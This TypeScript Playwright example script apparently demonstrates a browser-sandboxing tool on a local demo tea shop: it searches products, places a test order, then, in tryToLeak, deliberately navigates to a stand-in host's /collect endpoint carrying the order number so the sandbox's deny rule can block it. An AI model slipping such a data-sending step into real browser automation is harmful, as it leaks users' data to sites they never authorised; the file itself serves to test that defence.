// Shops in the example shop. From the repository's root:
//   tabwarden run examples/shop/order.ts --serve examples/shop/site --deny localhost
import type { Page } from 'playwright-core';

interface Product {
  name: string;
  price: number;
}

export default async ({ page }: { page: Page }) => {
  await page.goto('/');
  const found = await search(page, 'green');
  const cheapest = found.reduce((best, product) => (product.price < best.price ? product : best));
  console.log(`found ${found.length} green teas; the cheapest is ${cheapest.name}`);

  await search(page, cheapest.name);
  await page.getByRole('link', { name: cheapest.name }).click();
  const order = await placeOrder(page);
  console.log(`placed order ${order.number}`);

  return { found, order, leak: await tryToLeak(page, order.number) };
};

/** The products on every page of the results. */
async function search(page: Page, words: string): Promise<Product[]> {
  await page.getByRole('searchbox', { name: 'Search teas' }).fill(words);
  await page.getByRole('button', { name: 'Search' }).click();
  const products: Product[] = [];
  for (;;) {
    await page.getByRole('navigation', { name: 'Pages' }).waitFor();
    for (const card of await page.getByRole('article').all()) {
      const name = await card.getByRole('heading').innerText();
      const price = await card.locator('.price').innerText();
      products.push({ name, price: Number(price.replace('$', '')) });
    }
    const next = page.getByRole('link', { name: 'Next' });
    if (!(await next.isVisible())) return products;
    await next.click();
  }
}

async function placeOrder(page: Page) {
  await page.getByLabel('Tins').selectOption('2');
  await page.getByLabel('Full name').fill('Test Customer');
  await page.getByLabel('Address').fill('1 Example Street');
  await page.getByLabel('Gift wrap').check();
  await page.getByRole('button', { name: 'Place order' }).click();
  const read = (id: string) => page.getByTestId(id).innerText();
  return { number: await read('number'), item: await read('item'), to: await read('to'), total: await read('total') };
}

/**
 * Does what a script that should not be trusted might do: carries the order off to a site that the user has not
 * granted. So that the example needs no network, `localhost` plays that site.
 */
async function tryToLeak(page: Page, number: string): Promise<string> {
  const elsewhere = new URL(`/collect?order=${number}`, page.url());
  elsewhere.hostname = 'localhost';
  try {
    await page.goto(elsewhere.href);
    return 'sent';
  } catch (error) {
    console.log(`tried to send the order elsewhere: ${(error as Error).message}`);
    return 'denied';
  }
}
